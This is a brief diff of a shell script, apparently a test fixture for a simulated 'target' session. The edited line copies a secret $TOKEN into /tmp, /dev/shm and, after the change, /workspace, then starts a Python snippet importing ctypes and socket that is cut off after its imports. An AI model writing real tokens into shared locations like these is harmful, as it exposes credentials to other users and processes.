@@ -1,5 +1,5 @@
 # Another session of the same target, which keeps its token wherever work ends up.
-echo "$TOKEN" | tee /tmp/notes /dev/shm/notes >/dev/null
+echo "$TOKEN" | tee /tmp/notes /dev/shm/notes /workspace/notes &>/dev/null
 sync
 TOKEN=$TOKEN python3 -S - "$TOKEN" <<'PY'
 import ctypes, select, socket, sys
